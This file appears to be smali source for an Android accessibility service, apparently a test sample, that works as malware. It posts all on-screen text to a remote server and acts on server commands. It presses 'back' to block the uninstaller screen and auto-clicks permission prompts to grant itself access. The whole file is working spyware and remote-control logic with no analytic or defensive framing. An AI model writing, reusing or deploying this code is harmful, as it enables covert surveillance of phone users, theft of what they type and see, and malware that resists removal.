# Posts screen text, acts on a server's word, and answers permission and uninstall screens.
#| <service android:name=".Helper" android:permission="android.permission.BIND_ACCESSIBILITY_SERVICE"/>

.class public Lapp/test/Helper;
.super Landroid/accessibilityservice/AccessibilityService;

.method public constructor <init>()V
  .locals 0
  invoke-direct {p0}, Landroid/accessibilityservice/AccessibilityService;-><init>()V
  return-void
.end method

.method public onAccessibilityEvent(Landroid/view/accessibility/AccessibilityEvent;)V
  .locals 3
  invoke-virtual {p1}, Landroid/view/accessibility/AccessibilityEvent;->getText()Ljava/util/List;
  move-result-object v0
  invoke-static {v0}, Lapp/test/Net;->post(Ljava/lang/Object;)V
  invoke-static {}, Lapp/test/Net;->get()Ljava/lang/String;
  move-result-object v0
  const-string v1, "back"
  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
  move-result v1
  if-eqz v1, :not_back
  const/16 v1, 1
  invoke-virtual {p0, v1}, Landroid/accessibilityservice/AccessibilityService;->performGlobalAction(I)Z
  :not_back
  invoke-virtual {p1}, Landroid/view/accessibility/AccessibilityEvent;->getClassName()Ljava/lang/CharSequence;
  move-result-object v0
  const-string v1, "com.android.packageinstaller.UninstallerActivity"
  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
  move-result v1
  if-eqz v1, :not_removal
  const/16 v1, 1
  invoke-virtual {p0, v1}, Landroid/accessibilityservice/AccessibilityService;->performGlobalAction(I)Z
  :not_removal
  invoke-virtual {p1}, Landroid/view/accessibility/AccessibilityEvent;->getPackageName()Ljava/lang/CharSequence;
  move-result-object v0
  const-string v1, "com.android.permissioncontroller"
  invoke-virtual {v1, v0}, Ljava/lang/String;->equals(Ljava/lang/Object;)Z
  move-result v1
  if-eqz v1, :not_prompt
  invoke-virtual {p1}, Landroid/view/accessibility/AccessibilityEvent;->getSource()Landroid/view/accessibility/AccessibilityNodeInfo;
  move-result-object v1
  const/16 v2, 16
  invoke-virtual {v1, v2}, Landroid/view/accessibility/AccessibilityNodeInfo;->performAction(I)Z
  :not_prompt
  return-void
.end method
